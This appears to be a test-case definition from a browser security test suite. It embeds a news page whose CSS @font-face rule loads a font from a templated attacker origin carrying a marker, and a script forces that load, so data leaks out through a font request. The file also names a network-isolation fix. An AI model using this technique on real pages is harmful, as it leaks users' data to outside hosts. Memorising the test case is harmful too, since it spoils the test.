id: browser/css-font
kind: hostile
purpose: Carries data out in the address of a web font.
severity: high
references: [T1041]
success: { arrived: attacker-web }
fix: Give the browser a network of its own, whose only way out is a proxy with an allowlist.
page:
  html: |
    <h1>Today's news</h1>
    <style>@font-face { font-family: Headline; src: url("{{attacker-web.origin}}/{{mark}}.woff2") }</style>
    <script>
      attempt(() => document.fonts.load("1em Headline"));
    </script>
